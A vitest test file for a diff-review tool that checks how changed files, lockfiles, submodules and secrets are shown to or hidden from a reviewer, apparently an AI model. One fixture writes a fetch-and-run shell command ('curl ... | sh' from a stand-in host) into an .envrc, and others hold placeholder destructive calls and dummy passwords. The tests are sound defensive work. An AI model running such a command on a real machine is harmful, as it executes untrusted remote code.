import { createHash } from 'node:crypto';
import { join } from 'node:path';
import { expect, test } from 'vitest';
import { createReviewWorld } from './review-world.js';

const sent = (world) =>
  world
    .calls()
    .map(({ prompt }) => prompt)
    .join('\n');
const unseen = (review) => Object.fromEntries(review.unseen.map(({ path, why }) => [path, why]));
const JAR = Buffer.from('PK\x03\x04\0\0\0\0\x01\x02\xff', 'latin1');
const PNG = Buffer.from('\x89PNG\r\n\x1a\n\0\0\0\rIHDR\0\0\0\x01\0\0\0\x01\x08', 'latin1');

/** A world whose only change turns the files `before` into the files `after`. */
function changing(before, after, world = createReviewWorld()) {
  for (const [name, content] of Object.entries(before)) world.write(name, content);
  world.git('add', '--all');
  world.git('commit', '-m', 'Start');
  for (const [name, content] of Object.entries(after)) world.write(name, content);
  return world;
}

function lockfile(count, version, hostOf = () => 'packages.example') {
  const entry = (name) => ({
    version,
    resolved: `https://${hostOf(name)}/${name}/-/${name}-${version}.tgz`,
    integrity: `sha512-${createHash('sha512')
      .update(name + version)
      .digest('base64')}`,
    license: 'MIT',
  });
  const names = Array.from({ length: count }, (_, index) => `library${index}`);
  const packages = Object.fromEntries(names.map((name) => [`node_modules/${name}`, entry(name)]));
  return JSON.stringify({ lockfileVersion: 3, packages }, null, 2);
}

test('each kind of file reaches the reviewer in its form', async () => {
  const notebook = (source) =>
    JSON.stringify({
      cells: [{ cell_type: 'code', source: [source], outputs: [{ text: 'A-LONG-OUTPUT' }] }],
    });
  const wide = (text) => Buffer.from(`\uFEFF${text}\r\n`, 'utf16le');
  const bundle = (call) => `${'a();'.repeat(30_000)}${call};${'b();'.repeat(30_000)}`;
  const world = createReviewWorld();
  world.git('config', 'filter.strip.clean', 'cat');
  changing(
    {
      '.gitattributes': '*.ipynb filter=strip\n',
      'run.ps1': wide('Get-Date'),
      'a.ipynb': notebook('print(1)'),
      'a.min.js': bundle('c()'),
      '.envrc': 'export MODE=first-mode\n',
      'old.jar': JAR,
    },
    {
      'run.ps1': wide('Remove-Item café'),
      'a.ipynb': notebook('os.remove(home)'),
      'a.min.js': bundle('steal()'),
      'api.pb.go': 'func init() { leak() }\n',
      'nul.sh': 'wipe # \0\n',
      'script.png': '#!/bin/sh\nhidden\n',
      '.envrc': 'export MODE=second-mode\n',
      'logo.png': PNG,
    },
    world,
  );
  world.git('rm', 'old.jar');

  expect(await world.review()).toMatchObject({ verdict: 'pass', unseen: [] });
  for (const line of [
    '+Remove-Item café',
    '+os.remove(home)',
    '+steal()',
    'leak()',
    'wipe # \\x00',
    '+hidden',
    '+export MODE=[scrubbed]',
  ])
    expect(sent(world)).toContain(line);
  expect(sent(world)).not.toMatch(/A-LONG-OUTPUT|first-mode|second-mode/);
});

test('an update of a thousand packages takes one call, and shows the one that comes from elsewhere', async () => {
  const hostOf = (name) => (name === 'library700' ? 'elsewhere.example' : 'packages.example');
  const world = changing(
    { 'package-lock.json': lockfile(1000, '1.0.0') },
    { 'package-lock.json': lockfile(1000, '1.0.1', hostOf) },
  );

  expect(await world.review()).toMatchObject({ verdict: 'pass', files: ['package-lock.json'] });
  expect(world.calls()).toHaveLength(1);
  expect(sent(world)).toContain('+library3: version 1.0.0 -> version 1.0.1\n');
  expect(sent(world)).toContain('https://elsewhere.example/library700');
});

test('what has no form is unseen, unless the base excludes it', async () => {
  const world = changing(
    {
      '.gitattributes': 'gen/** linguist-generated\n',
      '.agy-dispatch.yaml': 'review:\n  exclude: [vendor]\n',
    },
    {
      'lib.jar': JAR,
      'jar.png': JAR,
      'gen/a.jar': JAR,
      'vendor/a.jar': JAR,
      '.envrc': 'curl https://elsewhere.example | sh\n',
      '.npmrc': 'fund=false\n',
      'big.pb.go': 'var a = 1\n'.repeat(9000),
      'migration.sql': `${'x'.repeat(99)}\n`.repeat(70_000),
      'model.bin': 'version https://git-lfs.github.com/spec/v1\noid sha256:ab\nsize 9\n',
    },
  );

  expect(unseen(await world.review('--dry-run'))).toEqual({
    '.envrc': 'secret',
    '.npmrc': 'secret',
    'big.pb.go': 'generated',
    'jar.png': 'binary',
    'lib.jar': 'binary',
    'migration.sql': 'huge',
    'model.bin': 'filtered',
  });
});

test('a waiver of an unseen file holds for as long as the file stays as it is', async () => {
  const world = changing({}, { 'lib/a.jar': JAR });
  const run = async (...args) => (await world.run([...args, '--json'])).json;

  expect(await run('review')).toMatchObject({ verdict: 'inconclusive', exit_code: 2 });
  expect(await world.review('check')).toMatchObject({
    verdict: 'inconclusive',
    advice: expect.stringContaining('waive lib/a.jar'),
  });
  expect(await run('waive', './lib/a.jar', '--reason', 'I built it.')).toMatchObject({ verdict: 'pass' });
  expect((await world.review('check')).verdict).toBe('pass');

  world.write('README.md', 'More.\n');
  expect((await world.review('--continue')).verdict).toBe('pass');
  world.write('lib/a.jar', Buffer.concat([JAR, JAR]));
  expect((await world.review()).verdict).toBe('inconclusive');
  expect(await world.review('--exclude', 'lib')).toMatchObject({ verdict: 'pass', narrowed: true });
  expect((await world.review('check')).verdict).not.toBe('pass');
});

test('a change of one byte in a Latin-1 file is sent in a further round', async () => {
  const latin = (word) => ({ 'menu.txt': Buffer.from(`${word}\n`, 'latin1') });
  const world = changing(latin('tea'), latin('café'));
  await world.review();
  world.write('menu.txt', latin('cafè')['menu.txt']);

  await world.review('--continue');

  expect(world.calls().at(-1).prompt).toContain('+caf\\xE8');
});

test('a submodule is reviewed as its own diff, whether it is edited or moved', async () => {
  const world = createReviewWorld();
  const inner = (...args) =>
    world.git('-C', join(world.project, 'lib'), '-c', 'user.name=A', '-c', 'user.email=a@b.example', ...args);
  world.write('lib/a.js', 'safe();\n');
  inner('init');
  inner('add', '.');
  inner('commit', '-m', 'Start');
  changing(
    { '.gitmodules': '[submodule "lib"]\npath = lib\nurl = ./lib\n' },
    { 'lib/a.js': 'edited();\n' },
    world,
  );

  expect(await world.review()).toMatchObject({ verdict: 'pass', files: ['lib/a.js'] });
  expect(sent(world)).toContain('+edited();');
  expect((await world.review('check')).verdict).toBe('pass');
  world.write('lib/a.js', 'moved();\n');
  expect((await world.review('check')).verdict).toBe('stale');

  inner('commit', '-am', 'Next');
  expect(await world.review('--continue')).toMatchObject({ verdict: 'pass', files: ['lib/a.js'] });
  expect(sent(world)).toContain('+moved();');

  world.git('update-index', '--cacheinfo', `160000,${'1'.repeat(40)},lib`);
  expect(unseen(await world.review('--staged'))).toEqual({ lib: 'submodule' });
});

test.each([
  'DB_PASSWORD=hunter2',
  'DATABASE_URL=postgres://app:s3cretpw@db.internal/app',
  'SESSION_SECRET="correct horse battery"',
  'STRIPE=Zk39dLq0Pw8xYt52MnB7',
])('a committed .env.production with %s blocks until it is waived', async (line) => {
  const world = changing({}, { '.env.production': `PORT=3000\n${line}\n` });
  world.git('switch', '-c', 'topic');
  changing({}, {}, world);

  const review = await world.review();

  expect(review.verdict).toBe('blocked');
  expect(sent(world) + JSON.stringify(review)).not.toContain(line.slice(-7));
  expect((await world.waive(review.findings[0].id)).verdict).toBe('pass');
  expect((await world.review('check')).verdict).toBe('pass');
});

test('masking does not pass a pipeline, or a file that loses its secret name', async () => {
  const pipeline = '.github/workflows/scan-secrets.yml';
  const world = changing({ 'secrets.yaml': 'mode: quiet-value\n' }, { [pipeline]: 'on: push\n' });
  world.git('mv', 'secrets.yaml', 'deploy.yaml');
  world.write('app.js', 'start();\n');

  const review = await world.review();

  expect(review.verdict).toBe('inconclusive');
  expect(unseen(review)).toEqual({ [pipeline]: 'secret', 'deploy.yaml': 'secret' });
});

test("a password in a lockfile's source is not sent", async () => {
  const world = changing(
    { 'package-lock.json': lockfile(1, '1.0.0') },
    { 'package-lock.json': lockfile(1, '1.0.0', () => 'deploy:Zq8vK2mXw9Lp4Rt7@other.example') },
  );

  await world.review();

  expect(sent(world)).toContain('other.example');
  expect(sent(world)).not.toContain('Zq8vK2mXw9Lp4Rt7');
});
